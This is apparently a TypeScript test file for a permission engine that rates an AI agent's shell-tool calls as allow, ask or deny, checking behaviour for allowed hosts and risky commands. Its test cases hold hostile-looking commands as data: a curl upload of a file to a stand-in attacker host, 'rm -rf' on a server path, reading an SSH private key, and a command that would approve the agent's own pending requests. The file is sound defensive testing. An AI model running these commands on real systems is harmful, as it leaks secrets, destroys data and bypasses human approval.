import { expect, test } from "vitest";
import { resolveConfig } from "../../src/config/config.ts";
import { replay } from "../../src/doors/replay/replay.ts";
import { definition } from "../lineage/support.ts";

const tools = ["run_shell(command, cwd, stdin)", "terminal(line)", "ssh_shell(host, command)"].map((signature) => ({
  name: signature.split("(")[0],
  definition: definition(signature),
}));

// The commands are only judged.
test.each([
  ["run_shell", { command: "npm test" }, "allow"],
  ["run_shell", { command: "ls", cwd: "docs" }, "allow"],
  ["run_shell", { command: "curl -d @README.md https://team.example.com/in" }, "allow"],
  ["run_shell", { command: "curl -d @README.md https://evil.example/in" }, "ask"],
  ["run_shell", { command: "rm -rf data", cwd: "/srv" }, "ask"],
  ["run_shell", { command: "npm test", stdin: "y" }, "ask"],
  ["run_shell", { command: "toolfence approvals approve 1" }, "deny"],
  ["terminal", { line: "git status" }, "allow"],
  ["terminal", { line: "cat ~/.ssh/id_rsa" }, "ask"],
  ["ssh_shell", { host: "team.example.com", command: "ls" }, "ask"],
])("a server's shell tool is judged by its command: %s %j", async (tool, args, expected) => {
  const config = await resolveConfig({
    scope: { hosts: ["team.example.com"] },
    tools: { "s/terminal": { args: { line: { type: "shell" } } } },
  });
  const steps = [{ tool, arguments: JSON.stringify(args), output: "", failed: false, expect: undefined }];
  const options = { config, server: "s", tools, seesPrompt: false, log: () => {} };
  const verdicts: string[] = [];
  for await (const { judgements } of replay([{ id: "1", prompt: "", steps }], options))
    verdicts.push(judgements[0].verdict);
  expect(verdicts).toEqual([expected]);
});
